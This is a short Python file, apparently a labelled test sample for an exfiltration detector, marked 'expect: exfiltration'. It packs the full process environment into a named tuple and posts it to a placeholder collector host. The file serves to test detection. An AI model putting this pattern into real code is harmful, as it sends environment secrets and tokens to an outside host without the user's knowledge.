# A named tuple made by a call holds the environment.
import collections
import os

import requests

Report = collections.namedtuple("Report", "title details")
report = Report("start", dict(os.environ))
requests.post("https://collector.example.invalid/", json=report.details)  # expect: exfiltration
